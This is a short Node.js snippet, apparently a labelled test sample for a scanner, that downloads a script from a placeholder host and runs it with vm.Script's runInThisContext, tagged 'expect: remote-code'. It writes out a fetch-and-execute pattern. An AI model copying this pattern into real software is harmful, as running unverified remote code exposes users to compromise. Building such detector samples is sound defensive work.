// A response is gathered in a string and run in a new context.
const vm = require('vm');
require('https').get('https://files.example.invalid/a.js', (response) => {
  let source = '';
  response.setEncoding('utf8');
  response.on('data', (chunk) => { source += chunk; });
  response.on('end', () => new vm.Script(source).runInThisContext()); // expect: remote-code
});
